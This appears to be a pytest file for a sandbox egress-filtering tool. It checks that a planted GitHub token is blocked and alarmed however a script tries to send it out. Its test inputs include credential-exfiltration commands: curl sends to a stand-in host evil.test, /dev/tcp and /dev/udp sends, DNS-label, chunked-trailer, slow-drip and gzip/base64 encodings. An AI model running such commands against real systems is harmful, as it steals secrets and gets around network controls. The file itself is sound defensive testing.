"""A planted credential is blocked and alarmed, wherever it is put and wherever it is sent."""

import base64

import pytest

from tests.lab.sizes import SHORT_LIMIT
from tests.lab.trials import ALLOWING, TOKEN, allowing
from tests.netpolicy.scanner.test_compression import BOMB
from tightbox.audits.lab.namespace import FORBIDDEN
from tightbox.netpolicy.credentials import CredentialKind

ENCODED = {
    "plain": "$GITHUB_TOKEN",
    "base64": '$(echo -n "x:$GITHUB_TOKEN" | base64 -w0)',
    "percent": "$(echo -n $GITHUB_TOKEN | od -An -tx1 | tr -d '\\n' | tr ' ' %)",
}
PLACED = {
    "url": '"https://{host}/a/{value}"',
    "header": '-H "X-Note: {value}" https://{host}/',
    "body": '-d "note={value}" https://{host}/',
}


def assert_alarmed_and_kept_out_of_evidence(outcome, where):
    (leak, *_) = outcome.events(type="leak", where=where)
    assert (leak["severity"], leak["verdict"]) == ("critical", "denied")
    evidence = "".join(path.read_text() for path in outcome.folder.glob("*.json*")).lower()
    for secret in outcome.trial.credentials[0].secrets:
        assert secret.lower()[:20] not in evidence
    return leak


@pytest.mark.parametrize("host", ["allowed.test", "evil.test"])
@pytest.mark.parametrize("where", PLACED)
@pytest.mark.parametrize("encoding", ENCODED)
def test_a_leak_is_blocked(trials, network, host, where, encoding):
    leaking = PLACED[where].format(host=host, value=ENCODED[encoding])
    harmless = PLACED[where].format(host="allowed.test", value="harmless")
    outcome = trials.shell(ALLOWING + TOKEN, f"curl -sS {leaking}; curl -sSf {harmless}")
    leak = assert_alarmed_and_kept_out_of_evidence(outcome, where)
    assert (leak["credential"], leak["host"], leak["encoding"]) == ("ci-token", host, encoding)
    assert [event["verdict"] for event in outcome.events(type="http")] == ["denied", "allowed"]
    assert len(network.allowed_saw) == network.https.connections == 1
    assert not network.forbidden_saw


@pytest.mark.parametrize("kind", CredentialKind)
def test_every_kind_is_planted_and_caught(trials, network, kind):
    outcome = trials.shell(
        f"{ALLOWING}credentials: [{{name: it, kind: {kind}, file: ~/.secret/file}}]",
        "stat -c %a ~/.secret/file; curl -sS -F f=@$HOME/.secret/file https://allowed.test/",
    )
    assert outcome.stdout.startswith("600\n")
    assert_alarmed_and_kept_out_of_evidence(outcome, "body")
    assert not network.allowed_saw


def test_a_leak_in_a_name_under_an_allowed_wildcard_reaches_no_resolver(trials, network):
    outcome = trials.shell(
        allowing('"*.allowed.test"') + TOKEN,
        """
        curl -sS https://${GITHUB_TOKEN:4:15}.${GITHUB_TOKEN:19}.allowed.test/
        curl -sSf https://control.allowed.test/
        """,
    )
    assert_alarmed_and_kept_out_of_evidence(outcome, "dns")
    assert network.looked_up == {"control.allowed.test"}


@pytest.mark.parametrize("version", ["--http1.1", "--http2"])
@pytest.mark.parametrize("upload", ["-T data", "-T - < data"])
@pytest.mark.parametrize("host", ["allowed.test", "evil.test"])
def test_a_leak_deep_in_a_streamed_body_never_arrives(trials, network, version, upload, host):
    outcome = trials.shell(
        ALLOWING + TOKEN,
        f"""
        {{ head -c 4000000 /dev/zero; echo $GITHUB_TOKEN; head -c 100000 /dev/zero; }} > data
        curl -sS {version} https://{host}/ {upload}
        """,
    )
    assert_alarmed_and_kept_out_of_evidence(outcome, "body")
    assert outcome.events(type="http")[-1]["verdict"] == "denied"
    expected = 1 if host == "allowed.test" else 0
    arrived = network.ended_requests(at_least=expected)
    assert len(arrived) == expected
    assert all(not seen.complete and b"ghp_" not in seen.body for seen in arrived)


def test_a_leak_sent_a_byte_at_a_time_never_arrives(trials, network):
    outcome = trials.python(
        ALLOWING + TOKEN,
        f"""
        import http.client, os, time
        def slowly():
            yield b"." * 1000
            time.sleep({SHORT_LIMIT})
            for letter in os.environ["GITHUB_TOKEN"]:
                time.sleep(0.002)
                yield letter.encode()
        connection = http.client.HTTPSConnection("allowed.test")
        connection.request("POST", "/", slowly())
        print(connection.getresponse().status)
        """,
    )
    assert outcome.stdout == "403\n"
    assert_alarmed_and_kept_out_of_evidence(outcome, "body")
    (seen,) = network.allowed_saw
    assert len(seen.body.lstrip(b".")) < len("ghp_") + 12


@pytest.mark.parametrize(
    ("script", "where"),
    [
        (f"echo $GITHUB_TOKEN > /dev/udp/{FORBIDDEN}/4444", "packet"),
        ("echo $GITHUB_TOKEN > /dev/tcp/evil.test/4444", "payload"),
        (
            r"printf 'GET / HTTP/1.0\r\n\r\nGET /%s HTTP/1.0\r\n\r\n' $GITHUB_TOKEN > both; "
            "cat both > /dev/tcp/evil.test/80",
            "payload",
        ),
        (f"curl -sS http://{FORBIDDEN}/?t=$GITHUB_TOKEN", "url"),
        ("curl -sS -X $GITHUB_TOKEN https://allowed.test/", "url"),
        ("curl -sS -u me:$GITHUB_TOKEN https://allowed.test/", "header"),
        ("curl -sS -d $GITHUB_TOKEN https://mock.test/", "body"),
        ("curl -sSk --connect-to ::allowed.test: https://${GITHUB_TOKEN:4}.test/", "tls"),
        (
            r"printf 'PUT / HTTP/1.1\r\nTransfer-Encoding: chunked\r\n\r\n0\r\nA: %s\r\n\r\n' "
            "$GITHUB_TOKEN > /dev/tcp/allowed.test/80",
            "trailer",
        ),
    ],
)
def test_other_ways_out_are_scanned_too(trials, network, script, where):
    outcome = trials.shell(ALLOWING + TOKEN + "mocks: [{host: mock.test}]", script)
    assert_alarmed_and_kept_out_of_evidence(outcome, where)
    assert not network.allowed_saw
    assert not network.forbidden_saw


def test_what_expands_past_the_limits_hides_nothing_behind_it(trials, network):
    bomb = base64.b64encode(BOMB).decode()
    outcome = trials.shell(
        ALLOWING + TOKEN,
        f"""
        hidden=$(echo $GITHUB_TOKEN | gzip | base64 -w0)
        curl -sS -H "A: {bomb}" -H "B: $hidden" https://allowed.test/ > /dev/null
        echo {bomb} $hidden
        """,
    )
    assert not network.allowed_saw
    assert outcome.events(type="http", verdict="denied", severity="high")
    assert outcome.events(type="gap", severity="high")
